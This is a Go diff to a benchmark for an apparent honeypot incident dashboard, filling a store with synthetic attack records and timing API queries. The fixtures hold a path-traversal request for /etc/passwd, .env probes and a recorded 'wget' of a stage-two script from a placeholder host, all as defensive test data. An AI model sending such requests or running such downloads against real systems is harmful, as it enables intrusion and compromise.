@@ -10,6 +10,7 @@ import (
 	"regexp"
 	"runtime/debug"
 	"strconv"
+	"strings"
 	"testing"
 	"time"
 
@@ -38,20 +39,26 @@ func TestThePageNamesNoOtherHostAndParsesNoMarkup(t *testing.T) {
 	}
 }
 
-// fill adds incidents from `first` up to `end`, each from a source of its own, over the last day.
+// fill adds incidents from `first` up to `end`, each from a source of its own, over the last 29 days. One in
+// a hundred is a visit, and one in ten a scan.
 func fill(records *store.Store, first, end int) {
 	var changes []evidence.Change
 	for i := first; i < end; i++ {
-		at := time.Now().Add(-time.Duration(100_000-i) * 800 * time.Millisecond)
-		record := evidence.Incident{Attempt: incident.Attempt{
-			ID: incident.NewID(at), Time: at, Server: "apache", Patch: fmt.Sprint("CVE-2021-4177", i%8), Outcome: incident.Refused,
+		at := time.Now().Add(-time.Duration(100_000-i) * 25 * time.Second)
+		change := evidence.Concluded(evidence.Incident{Attempt: incident.Attempt{
+			ID: fmt.Sprint("id-", i), Time: at, Server: "apache", Patch: fmt.Sprint("CVE-2021-417", 70+i%30), Outcome: incident.Refused,
 			SourceIP: fmt.Sprintf("198.%d.%d.%d", 18+i>>16, i>>8&255, i&255), Site: "shop.example.org",
 			Request: "GET /icons/.%2e/.%2e/.%2e/.%2e/etc/passwd HTTP/1.1", Reason: "the source is over its rate limit",
-		}}
-		if i%1000 == 0 {
-			record.Outcome, record.Severity, record.End = incident.Decoy, evidence.Interaction, "the client closed the connection"
+		}})
+		for step := 0; i%10 == 0 && step < 10; step++ {
+			change.Events = append(change.Events, evidence.Event{Time: at, Kind: evidence.KindTrapped, Text: fmt.Sprintf("dotenv, observed: GET /app%d/.env HTTP/1.1", step)})
 		}
-		if changes = append(changes, evidence.Concluded(record)); len(changes) == 500 || i == end-1 {
+		if record := change.Incident; i%100 == 0 {
+			record.Outcome, record.Severity, record.End = incident.Decoy, evidence.Interaction, "the client closed the connection"
+			change.Events = append(change.Events, evidence.Event{Time: at, Kind: evidence.KindExec, Process: &evidence.Process{}, Text: fmt.Sprintf("wget http://files%d.example/stage2.sh", i)})
+			change.Pieces = []evidence.Piece{{Source: evidence.FromDecoy, Time: at, Data: append([]byte("HTTP/1.1 200 OK\r\n\r\n"), make([]byte, 20_000)...)}}
+		}
+		if changes = append(changes, change); len(changes) == 500 || i == end-1 {
 			must(0, records.Save(changes...))
 			changes = nil
 		}
@@ -72,52 +79,48 @@ func BenchmarkHundredThousandIncidents(b *testing.B) {
 	defer writer.Close()
 	reader := must(writer.Reader())
 	defer reader.Close()
-	handler := Handler("token", reader, nil)
-	get := func(path string) {
+	handler := Handler("token", "node", reader, nil)
+	get := func(path string) []byte {
 		request, response := httptest.NewRequest(http.MethodGet, "/api/"+path, nil), httptest.NewRecorder()
 		request.Header.Set("Authorization", "Bearer token")
-		if handler.ServeHTTP(response, request); response.Code != http.StatusOK || response.Body.Len() < 100 {
+		if handler.ServeHTTP(response, request); response.Code != http.StatusOK {
 			b.Fatalf("%s: %d %s", path, response.Code, response.Body)
 		}
+		return response.Body.Bytes()
 	}
-	list := func(filter store.Filter) func() {
-		return func() {
-			if filter.Newest = 100; len(must(store.List(path, filter))) == 0 {
-				b.Fatalf("%+v picks nothing", filter)
-			}
-		}
-	}
-	questions := []struct {
-		name string
-		ask  func()
-	}{
-		{"overview", func() { get("overview") }},
-		{"overview-month", func() { get("overview?period=month") }},
-		{"page", func() { get("incidents") }},
-		{"page-interactions", func() { get("incidents?severity=interaction") }},
-		{"list", list(store.Filter{})},
-		{"list-since", list(store.Filter{Since: time.Now().Add(-24 * time.Hour)})},
-		{"list-until", list(store.Filter{Until: time.Now().Add(-22 * time.Hour)})},
-		{"list-source", list(store.Filter{SourceIP: "198.18.0.7"})},
-		{"list-patch", list(store.Filter{Patch: "CVE-2021-41773"})},
-		{"list-patch-and-source", list(store.Filter{Patch: "CVE-2021-41777", SourceIP: "198.18.0.7"})},
+	// The slowest searches are those that must look at everything: their matches are the oldest, or there are none.
+	const nothing = "nothing"
+	questions := [][2]string{
+		{"overview-day", "overview"}, {"overview-month", "overview?period=month"}, {"overview-all", "overview?period=all"},
+		{"sources-month", "sources?period=month&skip=5000"}, {"one-source", "sources/198.18.0.7"},
+		{"list", "incidents"}, {"list-oldest-day", "incidents?until=28d"}, {"list-interactions", "incidents?severity=interaction"},
+		{"list-source", "incidents?source=198.18.0.7&from=oldest"}, {"list-prefix", "incidents?source=198.18.0.0/28"},
+		{"list-wide-prefix", "incidents?source=0.0.0.0/0"}, {"list-flaw", "incidents?patch=cve-2021-41773"},
+		{"list-flaw-" + nothing, "incidents?patch=none&period=month"},
+		{"text-rare", "incidents?text=files200.example"}, {"text-common", "incidents?text=passwd&period=month"},
+		{"text-common-phrase", "incidents?text=icons/.%252e/.%252e/.%252e/.%252e/etc/passwd"},
+		{"text-common-oldest-prefix", "incidents?text=/etc/passwd&source=198.18.0.0/28"}, {"text-one-letter", "incidents?text=e"},
+		{"text-" + nothing, "incidents?text=passwd+etc"},
+		{"timeline", "incidents/id-100/timeline"}, {"bundle", "incidents/id-100/bundle"},
 	}
 	resident := map[int]float64{}
 	for _, span := range [][2]int{{0, 10_000}, {10_000, 100_000}} {
 		fill(writer, span[0], span[1])
 		for _, question := range questions {
-			question.ask()
+			get(question[1])
 		}
 		resident[span[1]] = residentMB()
 	}
 	for _, question := range questions {
-		b.Run(question.name, func(b *testing.B) {
+		b.Run(question[0], func(b *testing.B) {
 			for b.Loop() {
-				question.ask()
+				if answer := get(question[1]); (string(answer) == "[]\n") != strings.HasSuffix(question[0], nothing) {
+					b.Fatalf("got %.100s", answer)
+				}
 			}
 			b.ReportMetric(0, "ns/op")
 			b.ReportMetric(b.Elapsed().Seconds()*1000/float64(b.N), "ms/op")
-			if question.name == "overview" {
+			if question == questions[0] {
 				b.ReportMetric(resident[10_000], "MiB-at-10k")
 				b.ReportMetric(resident[100_000], "MiB-at-100k")
 			}
